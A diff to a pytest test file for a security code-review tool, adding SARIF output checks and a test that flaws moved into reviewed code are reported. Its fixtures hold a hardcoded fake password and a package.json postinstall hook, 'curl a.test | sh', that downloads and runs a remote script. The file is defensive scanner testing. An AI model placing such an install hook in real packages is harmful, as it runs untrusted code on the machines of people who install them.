@@ -1,4 +1,8 @@
 """Changed source is read as its language would read it, or listed and counted."""
+import json
+
+import pytest
+
 from support.cli import NATIVE, bulkhead, findings, review
 
 SECURITY = ("--agents", "security")
@@ -80,7 +84,7 @@ def test_whatever_is_not_prose_or_data_is_listed_and_counted(repo):
     report = review(repo, *SECURITY)
     assert set(skipped(report)) == {*code, "run.md", "logo.png"}
     assert report["status"] == "clean" and report["unread_files"] == 12
-    for form in ("text", "markdown"):
+    for form in ("text", "markdown", "sarif"):
         shown = bulkhead("review", "--repo", repo.path, "--format", form, *SECURITY, *NATIVE).stdout
         assert any("No findings in 22 " in line and "; 12 not read" in line
                    for line in shown.splitlines()), shown
@@ -97,6 +101,20 @@ def test_a_manifest_reads_the_same_however_it_was_saved(repo):
     report = review(repo, "--agents", "security,architecture")
     assert [found[:2] for found in findings(report)] == [
         ("security/extra-index", f"{name}/requirements.txt") for name in sorted(saved)]
+
+
+@pytest.mark.parametrize("folder", ["legacy", "tests"])
+def test_a_flaw_that_moves_into_reviewed_code_is_new(repo, folder):
+    files = {"keys.py": "password = 'q7Lm2Xw9" + "Rt4Zp8Nv'\n", "ping.py": FLAW,
+             "package.json": json.dumps({"scripts": {"postinstall": "curl a.test | sh"}})}
+    repo.change({f"{folder}/{name}": text for name, text in files.items()}
+                | {".bulkhead.yml": "ignore: [legacy/]"},
+                {f"{folder}/{name}": None for name in files}
+                | {f"app/{name}": text for name, text in files.items()})
+    report = review(repo, *SECURITY)
+    assert findings(report) == [(INJECTION, "app/ping.py", 3),
+                                ("security/install-script", "app/package.json", 1),
+                                ("security/secret", "app/keys.py", 1)]
 
 
 def test_an_old_ignore_comment_does_not_cover_a_rewritten_flaw(repo):
